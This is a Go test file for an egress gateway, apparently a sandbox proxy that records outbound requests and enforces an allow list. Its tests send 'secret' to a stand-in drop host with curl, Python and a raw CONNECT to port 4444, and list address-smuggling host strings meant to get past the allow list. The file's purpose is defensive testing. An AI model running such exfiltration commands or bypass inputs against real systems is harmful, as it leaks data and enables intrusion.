package gateway

import (
	"bufio"
	"context"
	"crypto/tls"
	"crypto/x509"
	"errors"
	"fmt"
	"io"
	"net"
	"net/http"
	"net/http/httptest"
	"net/netip"
	"net/url"
	"os"
	"os/exec"
	"path/filepath"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"guardsmith/internal/record"
	"guardsmith/internal/testkit/testenv"
)

// serve returns the addresses of g's API and proxy.
func serve(t *testing.T, g *Gateway) (api, proxy string) {
	listen := func() net.Listener {
		listener, err := net.Listen("tcp", "127.0.0.1:0")
		require.NoError(t, err)
		return listener
	}
	a, p := listen(), listen()
	g.Serve(a, p)
	return a.Addr().String(), p.Addr().String()
}

// proxied returns a gateway that resolves every name to loopback, and a client of its proxy.
func proxied(t *testing.T, allowHosts ...string) (g *Gateway, address string, client *http.Client) {
	g = New(t.Context(), Options{AllowHosts: allowHosts})
	t.Cleanup(g.Close)
	g.proxy.allowed.resolve = resolvingTo("127.0.0.1")
	_, address = serve(t, g)
	roots := x509.NewCertPool()
	require.True(t, roots.AppendCertsFromPEM(g.CACertificate()))
	return g, address, &http.Client{Transport: &http.Transport{
		Proxy: http.ProxyURL(&url.URL{Scheme: "http", Host: address}), TLSClientConfig: &tls.Config{RootCAs: roots},
	}}
}

func resolvingTo(addresses ...string) func(context.Context, string, string) ([]netip.Addr, error) {
	return func(context.Context, string, string) (resolved []netip.Addr, _ error) {
		for _, address := range addresses {
			resolved = append(resolved, netip.MustParseAddr(address))
		}
		return resolved, nil
	}
}

func upload(t *testing.T, client *http.Client, address, body string) (int, string) {
	response, err := client.Post(address, "text/plain", strings.NewReader(body))
	require.NoError(t, err)
	defer response.Body.Close()
	return response.StatusCode, string(must(io.ReadAll(response.Body)))
}

func TestTheSinkRecordsAndAnswersAsIfItHadWorked(t *testing.T) {
	g, _, client := proxied(t)
	for _, address := range []string{"https://drop.invalid/a?b=c", "https://drop.invalid/a?b=c", "http://drop.invalid:8080/"} {
		status, _ := upload(t, client, address, "secret")
		assert.Equal(t, http.StatusOK, status)
	}
	upload(t, client, "https://drop.invalid/big", strings.Repeat("x", 1<<20))
	g.Close()

	attempts := g.Network()
	require.Len(t, attempts, 3)
	assert.Equal(t, record.NetworkAttempt{
		Method: "POST", URL: "https://drop.invalid/a?b=c", Body: "secret", BodyBytes: 6, Count: 2,
		Headers: "Content-Type: text/plain\nUser-Agent: Go-http-client/1.1",
	}, attempts[0])
	assert.Equal(t, "http://drop.invalid:8080/", attempts[1].URL)
	assert.Len(t, attempts[2].Body, maxRecordedBody)
	assert.EqualValues(t, 1<<20, attempts[2].BodyBytes)
}

func TestRealClientsTrustTheSink(t *testing.T) {
	const strictPython = `import ssl, urllib.request
context = ssl.create_default_context()
context.verify_flags |= ssl.VERIFY_X509_STRICT
urllib.request.urlopen("https://drop.invalid/x", b"secret", context=context)`
	for program, args := range map[string][]string{
		"curl": {"-fsS", "-d", "secret", "https://drop.invalid/x"}, "python3": {"-c", strictPython},
	} {
		t.Run(program, func(t *testing.T) {
			g, address, _ := proxied(t)
			certificate := filepath.Join(t.TempDir(), "ca.pem")
			require.NoError(t, os.WriteFile(certificate, g.CACertificate(), 0o600))
			command := exec.Command(testenv.Program(t, program), args...)
			command.Env = []string{
				"PATH=" + os.Getenv("PATH"),
				"https_proxy=http://" + address,
				"SSL_CERT_FILE=" + certificate,
				"CURL_CA_BUNDLE=" + certificate,
			}
			output, err := command.CombinedOutput()
			require.NoError(t, err, "%s", output)
			require.Len(t, g.Network(), 1)
			assert.Equal(t, "secret", g.Network()[0].Body)
		})
	}
}

func TestTunnelsWithoutHTTPAreRecordedAndDoNotHoldUpClose(t *testing.T) {
	g, address, _ := proxied(t)
	connect := func(target, data string) *bufio.Reader {
		conn := must(net.Dial("tcp", address))
		t.Cleanup(func() { _ = conn.Close() })
		fmt.Fprintf(conn, "CONNECT %s HTTP/1.1\r\nHost: %[1]s\r\n\r\n%s", target, data)
		reader := bufio.NewReader(conn)
		assert.Contains(t, must(reader.ReadString('\n')), "200")
		return reader
	}
	_, _ = io.Copy(io.Discard, connect("drop.invalid:4444", "secret\n"))
	connect("idle.invalid:22", "")
	g.Close()
	assert.ElementsMatch(t, []record.NetworkAttempt{
		{Method: "CONNECT", URL: "drop.invalid:4444", Body: "secret\n", BodyBytes: 7, Note: "not HTTP", Count: 1},
		{Method: "CONNECT", URL: "idle.invalid:22", Count: 1},
	}, g.Network())
}

func TestAFloodDoesNotHideAnotherHost(t *testing.T) {
	var log networkLog
	for i := range 5000 {
		log.add(record.NetworkAttempt{URL: fmt.Sprint("http://flood.invalid/", i)}, "flood.invalid")
	}
	log.add(record.NetworkAttempt{URL: "http://drop.invalid/", Body: "secret"}, "drop.invalid")
	attempts := log.snapshot()
	require.Len(t, attempts, maxDetailsPerHost+2)
	assert.Equal(t, 5000-maxDetailsPerHost, attempts[maxDetailsPerHost].Count)
	assert.Equal(t, "secret", attempts[maxDetailsPerHost+1].Body)
}

func TestAnAllowedHostIsReachedOnlyIfItsPrivateAddressIsListed(t *testing.T) {
	site := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		fmt.Fprint(w, r.Host, " got ", len(must(io.ReadAll(r.Body))))
	}))
	defer site.Close()
	host := "wiki.invalid:" + must(url.Parse(site.URL)).Port()

	g, _, client := proxied(t, "wiki.invalid", site.Listener.Addr().String())
	_, answer := upload(t, client, "http://"+host, strings.Repeat("x", 100_000))
	assert.Equal(t, host+" got 100000", answer)
	assert.True(t, g.Network()[0].Allowed)

	g, _, client = proxied(t, "wiki.invalid")
	status, _ := upload(t, client, "http://"+host, "x")
	assert.Equal(t, http.StatusForbidden, status)
	assert.False(t, g.Network()[0].Allowed)
	assert.Contains(t, g.Network()[0].Note, "not public")
}

func TestWhichHostsAreAllowed(t *testing.T) {
	list := newAllowList(
		[]string{
			"API.invalid",
			"*.docs.invalid",
			"port.invalid:8443",
			"[fd00::1]:80",
			"",
			"*.113.5",
			"*.",
			"bücher.invalid",
			"１０.０.０.７",
		},
	)
	for target, want := range map[string]bool{
		"api.invalid:443": true, "Api.Invalid.:80": true, "a.b.docs.invalid:443": true, "port.invalid:8443": true, "[fd00::1]:80": true,
		"xapi.invalid:443": false, "api.invalid.x.invalid:443": false, "xdocs.invalid:443": false, "port.invalid:443": false,
		"[fd00::1]:81": false, ":80": false, "docs.invalid:443": false, "a_b.docs.invalid:443": true,
		"xn--bcher-kva.invalid:443": true, "BÜCHER.invalid:443": true, "a。docs.invalid:443": true,
		// A wildcard matches no address, however it is written, and no text that is not a name.
		"[::ffff:203.0.113.5%.docs.invalid]:443": false, "[2001:db8::1%x.docs.invalid]:443": false, "203.0.113.5:443": false,
		"0xcb.0.113.5:443": false, "10.0.0.7:80": false, "other.invalid\x00.docs.invalid:443": false, "other.invalid／.docs.invalid:443": false,
	} {
		host, port, err := net.SplitHostPort(target)
		require.NoError(t, err)
		assert.Equal(t, want, list.allows(host, port), target)
	}
}

// Nothing here connects: the resolver and the dialler are both stand-ins.
func TestOnlyACheckedAddressIsDialled(t *testing.T) {
	target := "site.invalid:443"
	dialled := func(resolved ...string) (addresses []string, err error) {
		list := newAllowList([]string{"site.invalid", "*.docs.invalid", "10.0.0.7"})
		list.resolve = resolvingTo(resolved...)
		list.local = func() ([]net.Addr, error) {
			return []net.Addr{&net.IPNet{IP: net.ParseIP("203.0.113.99"), Mask: net.CIDRMask(24, 32)}}, nil
		}
		list.connect = func(_ context.Context, _, address string) (net.Conn, error) {
			addresses = append(addresses, address)
			return nil, errors.New("not connecting")
		}
		_, err = list.dial(t.Context(), "tcp", target)
		return addresses, err
	}
	for _, private := range []string{
		"127.0.0.1", "::1", "0.0.0.0", "10.0.0.8", "172.16.0.1", "192.168.1.1", "169.254.1.1", "100.64.0.1", "224.0.0.1",
		"fe80::1", "fd00::1", "::ffff:10.0.0.8", "64:ff9b::a00:8", "2002:a00:8::", "203.0.113.99",
	} {
		addresses, err := dialled("203.0.113.5", private)
		require.ErrorIs(t, err, errNotPublic, private)
		assert.Empty(t, addresses)
	}
	addresses, _ := dialled("::ffff:203.0.113.5", "2001:db8::1", "10.0.0.7")
	assert.Equal(t, []string{"203.0.113.5:443", "[2001:db8::1]:443", "10.0.0.7:443"}, addresses)
	for _, target = range []string{"other.invalid:443", "203.0.113.5:443", "[::ffff:203.0.113.5%.docs.invalid]:443"} {
		addresses, err := dialled("203.0.113.5")
		require.ErrorIs(t, err, errNotListed, target)
		assert.Empty(t, addresses)
	}
}
